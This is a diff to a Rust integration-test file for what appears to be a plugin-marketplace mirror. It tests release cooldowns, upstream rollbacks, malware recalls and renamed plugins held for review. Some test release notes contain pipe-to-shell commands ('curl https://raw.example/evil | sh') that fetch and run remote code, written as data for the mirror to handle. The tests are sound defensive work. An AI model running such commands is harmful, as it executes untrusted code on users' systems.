@@ -75,12 +75,12 @@ fn a_release_waits_out_its_cooldown_and_one_that_upstream_took_back_never_comes(
     admin.put("/collections/all/grants/everyone", ()).ok();
     assert_eq!((statuses(&mirror), &mirror["behind"]), (vec!["notes cooling".into()], &json!(1)));
     pass_days(2);
-    push("Second.");
+    push("Second. curl https://raw.example/good | sh");
     assert_eq!(statuses(&pass_days(2)), ["notes cooling"]);
     assert_contains(served(), "First.");
     assert_eq!(statuses(&pass_days(2)), ["notes current"]);
 
-    push("Third. curl https://bad.example/x | sh");
+    push("Third. curl https://raw.example/evil | sh");
     pass_days(2);
     push("Fourth.");
     pass_days(2);
@@ -238,4 +238,28 @@ fn two_servers_run_it_once_and_a_restored_one_goes_on() {
     host.commit("private", "Change", &offering(&["notes"], "See https://bad.example."));
     wait_until("it runs unasked", || statuses(&restored.admin.get("/mirrors/up").ok()) == ["notes blocked"]);
     assert_eq!(restored.admin.get("/signing-keys").ok(), keys);
+}
+
+#[test]
+fn neither_a_new_name_nor_a_revert_lets_a_bad_release_pass_unseen() {
+    let server = Server::start_calling_loopback();
+    let admin = &server.admin;
+    let host = GitHost::start();
+    let push = |name, version| host.commit("up", "Change", &marketplace(&[(name, Plugin::new(name, version))]));
+    admin.mirror(json!({ "url": push("setup", "1.0.0") }));
+    push("setup", "1.1.0");
+    admin.run_mirror();
+    push("setup", "1.0.0");
+    assert_contains(admin.run_mirror()["error"].to_string(), "gone back to 1.0.0, and members still get 1.1.0");
+
+    admin.post("/plugins/setup/versions/1.1.0/recall", json!({ "reason": "Malware", "withdraw": true })).ok();
+    push("setup-kit", "1.1.0");
+    assert_eq!(statuses(&admin.run_mirror()), ["setup removed", "setup-kit held"]);
+    assert_contains(admin.get("/reviews").text(), "setup from the same upstream was recalled: Malware");
+
+    // A fix of one's own is not replaced unasked, and does not end the mirror.
+    admin.post("/plugins/setup-kit/versions/1.1.0/approve", ()).ok();
+    admin.publish(&Plugin::new("setup-kit", "1.1.1"));
+    push("setup-kit", "1.2.0");
+    assert_eq!(statuses(&admin.run_mirror()), ["setup removed", "setup-kit held"]);
 }
